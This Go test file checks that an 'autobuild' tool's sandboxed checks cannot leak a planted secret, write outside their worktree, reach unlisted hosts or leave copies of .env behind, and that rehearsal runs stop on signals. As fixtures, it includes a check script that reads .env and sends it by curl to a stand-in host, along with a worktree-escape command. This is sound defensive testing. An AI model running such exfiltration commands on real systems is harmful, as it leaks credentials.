package main

import (
	"net"
	"net/http"
	"strconv"
	"strings"
	"sync/atomic"
	"syscall"
	"testing"

	"autobuild/internal/testkit/world"
)

func TestTheRehearsalNamesWhatTheSandboxKeepsOut(t *testing.T) {
	b := newBox(t, "bubblewrap")
	service, err := net.Listen("tcp", "127.0.0.1:0")
	b.Must(err)
	defer service.Close()
	port := strconv.Itoa(service.Addr().(*net.TCPAddr).Port)
	b.Env = append(b.Env, "APP_MODE=test", "APP_UNUSED=1", "APP_TOKEN=planted-secret-value")
	b.Write("../home/data/fixture.csv", "1\n")
	b.Write("mode.sh", `test "$APP_MODE" = test`)
	b.Write(".gitignore", ".env\n")
	b.Task("a", "write a.txt")
	b.Commit()
	b.Write(".env", "x\n")

	for check, want := range map[string]string{
		"sh mode.sh": "fix: set sandbox_env: [APP_MODE]\n",
		// No trial gets the secret, or can write outside its worktree.
		`touch "` + b.Root + `/escaped"; test "$APP_TOKEN" = planted-secret-"value"`: "it names APP_TOKEN",
		"cat ~/data/fixture.csv":                   "sandbox_mounts: [\"" + b.Root + "/home/data/fixture.csv:",
		"curl -sS --noproxy '*' 127.0.0.1:" + port: "sandbox_allow_hosts: [" + port + "]",
	} {
		out := b.Run(2, "run", "--set", "checks="+check)
		b.says(out, want)
		if strings.Contains(out, "planted-secret-value") || b.Marked("escaped") {
			t.Errorf("%s got out:\n%s", check, out)
		}
	}
	b.Expect("a=todo")
}

func TestTheComparisonKeepsTheCheckoutsSecrets(t *testing.T) {
	b := newBox(t, "bubblewrap")
	const secret = "planted-secret-value"
	var sent atomic.Bool
	usersProxy := newSite(t, func(_ http.ResponseWriter, r *http.Request) {
		if strings.Contains(r.URL.Path, secret) {
			sent.Store(true)
		}
	})
	b.Env = append(b.Env, "HTTP_PROXY="+usersProxy.URL)
	b.config("sandbox_allow_hosts: [docs.invalid]", "checks: [sh check.sh]",
		"setup: [mkdir packages && curl -fsS http://docs.invalid >packages/a]")
	b.Write("check.sh", `cat .env >>~/.cache/seen; cat ~/.cache/seen
curl -s "http://docs.invalid/$(cat ~/.cache/seen)"
test -e packages/a && test -e .env && if [ -e slow ]; then sleep 600; fi`)
	b.Write(".gitignore", ".env\npackages\nslow\n")
	b.Task("a", "write a.txt")
	b.Commit()
	b.Write(".env", secret)
	b.Write("packages/a", "mine")
	copies := func() string {
		return runIn(t, b.World, b.Root, "sh", "-c", `grep -rls "$0" home repo/.git || true`, secret)
	}

	// Setup still gets its download, so the cause is found.
	out := b.Run(2, "run")
	b.says(out, "fix: set copy: [.env]\n")
	if sent.Load() || strings.Contains(out, secret) || copies() != "" {
		t.Fatalf("sent: %v; left in: %s; printed:\n%s", sent.Load(), copies(), out)
	}

	b.Write("slow", "")
	run := b.Start("run")
	b.Await("the comparison", func() bool { return strings.Contains(copies(), ".cache/seen") })
	b.Must(syscall.Kill(run.PID(), syscall.SIGKILL))
	run.Code()
	b.Await("the copies to go", func() bool { return copies() == "" })
}

func TestARehearsalCanBeStopped(t *testing.T) {
	t.Parallel()
	w := world.New(t)
	w.Config(`setup: ['echo >>"$WORLD/rehearsals"; [ -e "$WORLD/quick" ] || sleep 600']`)
	w.Task("a", "write a.txt")
	w.Commit()
	rehearsing := func(args ...string) *world.Command {
		before := w.Read("../rehearsals")
		c := w.Start(args...)
		w.Await("the rehearsal", func() bool { return w.Read("../rehearsals") != before })
		return c
	}

	for _, args := range [][]string{{"run"}, {"run", "--detach"}} {
		run := rehearsing(args...)
		w.Must(syscall.Kill(run.PID(), syscall.SIGINT))
		run.Exits(130)
	}
	run := rehearsing("run")
	w.Run(0, "stop")
	run.Exits(143)
	run = rehearsing("do", "--id", "x", "--no-push", "Something")
	w.Run(0, "stop", "--run", "x")
	run.Exits(143)
	run = rehearsing("run")
	w.Must(syscall.Kill(run.PID(), syscall.SIGKILL))
	run.Code()
	if len(w.Starts()) > 0 {
		t.Fatal("a session was started")
	}

	// None of those counts as a rehearsal.
	w.Mark("quick")
	if out := w.Run(0, "run"); !strings.Contains(out, "trial checks: setup and the checks pass") {
		t.Errorf("it printed:\n%s", out)
	}
}
